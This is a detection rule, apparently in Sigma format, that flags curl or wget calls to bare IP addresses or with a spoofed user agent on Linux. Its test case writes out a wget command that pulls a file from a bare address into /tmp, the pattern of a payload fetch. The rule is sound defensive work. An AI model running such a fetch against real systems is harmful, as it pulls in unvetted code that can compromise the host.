title: Request to a bare address or under another name
id: unusual-request
description: >-
  Releases come from named hosts, to clients that say what they are. Mirrors and scrapers are the honest exceptions.
level: low
tags: [attack.command-and-control, attack.t1071.001, attack.t1036.012]
logsource: {product: linux, category: process_creation}
detection:
  client:
    Program: [curl, wget]
  bare_address:
    Args|re: '^(?:\w+://)?\d+\.\d+\.\d+\.\d+(?:[:/]|$)'
  local:
    Args|re: '^(?:\w+://)?(?:127\.|0\.0\.0\.0|10\.|192\.168\.|172\.(?:1[6-9]|2\d|3[01])\.)'
  false_name:
    Args|cased: [-A, -U, --user-agent, --user-agent=*]
  condition: client and (bare_address or false_name) and not local
falsepositives:
  - A mirror known only by its address, or a site that refuses curl.
next_steps: Look at what came back, and whether it ran.
tests:
  - {name: a bare address, match: true, command: 'wget http://192.0.2.7:8000/x -O /tmp/x'}
  - {name: a release, match: false, command: 'curl -LO https://example.com/tool-1.2.tar.gz'}
